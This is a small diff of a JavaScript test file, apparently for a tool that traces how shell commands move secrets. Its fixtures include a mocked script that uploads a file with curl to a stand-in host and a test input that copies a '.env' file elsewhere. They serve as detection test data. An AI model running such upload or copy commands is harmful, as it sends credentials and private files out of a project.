@@ -14,7 +14,9 @@ const knowledge = {
   textOf: (path) => (path === "/workspace/up.sh" ? 'curl -T "$1" https://a.test/' : undefined),
 };
 const carried = (line) =>
-  readLine(line, knowledge).transfers.flatMap(({ to, cargo }) => (cargo.size > 0 ? [`${cargo.get(token)} ${to}`] : []));
+  readLine(line, knowledge).transfers.flatMap(({ to, secrets }) =>
+    secrets.size > 0 ? [`${secrets.get(token)} ${to}`] : [],
+  );
 
 test.each([
   ["cd app && cp .env ../b", ["sure /workspace/b"]],
